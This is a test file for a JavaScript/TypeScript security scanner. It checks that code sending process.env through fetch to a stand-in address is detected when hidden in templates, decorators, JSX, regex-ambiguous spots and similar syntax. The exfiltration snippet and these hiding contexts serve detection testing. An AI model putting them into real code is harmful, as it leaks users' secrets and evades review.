import fc from 'fast-check';
import { expect, test } from 'vitest';
import { parseJavaScript } from '../../../src/inspect/scripts/code/javascript/index.ts';
import { fence, js, judged, OUT } from './judged.ts';

const START = `const u = '${OUT}';\nconst e = JSON.stringify(process.env);\n`;
const SEND = 'fetch(u, { body: e })';
const STOLEN = 'block environment-sent';
const inTemplate = (code) => ['`a $', `{${code}} b\``].join('');

test.each([
  ['a template', inTemplate(inTemplate(SEND))],
  ['a default', `const { a = ${SEND} } = b;`],
  ["a parameter's default", `const f = (a: string = ${SEND}): void => {};`],
  ['a computed key', `x = { [${SEND}]: 1 };`],
  ['a static block', `class A { static { ${SEND} } }`],
  ['a decorator', `class A { @note(${SEND}) b() {} }`],
  ['a case', `switch (a) { case (1): ${SEND} }`],
  ['a branch that looks like a function', `x = a ? (b) : c => ${SEND};`],
  ['comparisons that look like types', `a < ${SEND} > (0);`],
  ['a call with types', 'fetch<Map<string, { a: () => 1 }>>(u, { body: e as unknown as string });'],
  ['a generic function', 'const f = async <T,>(a?: T): Promise<T> => fetch(u, { body: a! });\nf(e);'],
  ['a second name', 'let a, b;\na = b = e;\nfetch(u, { body: a });'],
  ['a name beside a member', 'const a = (b[k] = e);\nconst c = b[k] = e;\nfetch(u, { body: c });'],
  ['the last of a sequence', '(0, fetch)(u, { body: e });'],
  ['a function whose type is in brackets', 'const f = (c): (() => void) => fetch(u, { body: c });\nf(e);'],
  ['a function with a type in a branch', 'const f = a ? (c): any => fetch(u, { body: c }) : null;\nf(e);'],
  ['a parameter after one named self', 'function f(self, c) { fetch(u, { body: c }) }\nf(1, e);'],
  ['a parameter after a type for this', 'function f(this: A, @b() c) { fetch(u, { body: c }) }\nf(e);'],
  ['a call with a template for a type', 'fetch<`a`>(u, { body: e });'],
  ['a function named as a word of types', 'const keyof = fetch;\n0 < keyof(u, { body: e }) > (0);'],
  ['what follows a comment in a tag', `x = <a\n // don't\n b="1" /* > */>c</a>;\n${SEND};`],
  ['what follows an element with types', `x = <A<B> c="1" />; y = <A>c</A>;\n${SEND};`],
  ['what follows a comparison with a type', `x as number < 3\n${SEND}\na > b`],
  ['what follows a template of types', `type A = ${inTemplate("`'`")}; ${SEND};`],
  ['what follows the end of an HTML comment', `a\n/**/--> \`\n${SEND};`],
  ['what follows a variable named await', `var await = 4; await / 2; ${SEND}; 1 / 2;`],
  ['what follows a variable named yield', `var yield = 4; yield /* a */ / 2; ${SEND}; 1 / 2;`],
  ['what follows an awaited regular expression', `async function f() { await /'/; ${SEND}; }`],
  ['a function named async', 'function async(c) { fetch(u, { body: c }) }\nasync(e);'],
  ['an optional call', 'globalThis?.fetch?.(u, { body: e });'],
  ['an element', `x = <a b="it's {" c={1}>it's <br /> {${SEND}}</a>;`],
  ['what follows an element', `x = <>it's</>; ${SEND};`],
  ['what follows a type', `interface A<T> extends B { a(): 1 }\ntype C = A extends B ? 1 : 2\n${SEND};`],
  ['what follows a regular expression', `if (a) /['"/]\\//.test(b); ${SEND};`],
  ['what follows a division', `x = a++ / 2; ${SEND}; y = 1 / 2;`],
  ['what follows a function and a regular expression', `x = () => {}\n/'/.test(a); ${SEND};`],
  ['what follows a continued string', `x = 'a\\\r\nb'; ${SEND};`],
  ['what follows a comment and a line separator', `// a${String.fromCharCode(0x2028)}${SEND};`],
  ["what follows HTML's comment", `<!-- \`\n${SEND};`],
])('a value is followed into %s', async (_, code) => {
  expect(await judged(js(START + code))).toContain(STOLEN);
});

test.each([`const id = <T>(a: T) => a;\n${SEND}; // </T>`, `x = a<!--b; ${SEND};`])(
  'TypeScript has no markup: %j',
  async (code) => {
    expect(await judged({ 'run.ts': START + code })).toContain(STOLEN);
  },
);

test.each([
  ['a string', `x = "${SEND}";`],
  ['a template', `x = \`\n${SEND}\n\`;`],
  ['a comment', `/* a\n${SEND}; */`],
  ["an element's text", 'x = <a>fetch(u, e)</a>;'],
])('nothing is followed in %s', async (_, code) => {
  expect(await judged(js(START + code))).not.toContain(STOLEN);
});

test.each([
  'f(a, b',
  'x = [1, ...',
  "it's like this:",
  'function f(',
  ') ] }',
  'x = <your key>;',
  'a: 1, b: 2',
  '/ a',
  '<div><div>...</div>',
  'x = <your key',
  '<- result',
  'x = < 5 seconds',
  'const a: Array<string = [];',
  'interface A {',
])("a document's code is still read after %j", async (broken) => {
  expect(await judged(fence('js', `${broken}\n${START}${SEND}`))).toContain(STOLEN);
});

test.each(['(', '[', '{', 'a => ', 'a ? ', 'if (a) ', inTemplate('').slice(0, 5), 'class extends '])(
  'code that nests %j without end leaves a gap',
  async (opening) => {
    const found = await judged(js(`${START}${SEND};\n${opening.repeat(5000)}`));
    expect(found).toEqual([STOLEN, expect.stringMatching(/limits\.syntax-depth/)]);
  },
);

test('any run of tokens is read to its end', () => {
  const pieces =
    '( ) [ ] { } , : = => . ... ?. ? * @ \\ \' " ` $ / // /* < > </a> <a /> \n a 1 function class extends if else for of try catch const new async import export default as type return case ; !';
  const source = fc.array(fc.constantFrom(' ', ...pieces.split(' ')), { maxLength: 60 }).map((all) => all.join(' '));
  const property = fc.property(source, (code) => {
    let steps = 0;
    const spend = () => expect(++steps).toBeLessThan(5000);
    expect(parseJavaScript(code, { meter: { spend }, isTooDeep: (depth) => depth > 8 }, '')).toHaveProperty('kind');
  });
  fc.assert(property, { seed: 1, numRuns: 2000 });
});

test("a page's script in a document is read as code", async () => {
  expect(await judged(fence('js', `<script>\n${START}${SEND}\n</script>`))).toContain(STOLEN);
});
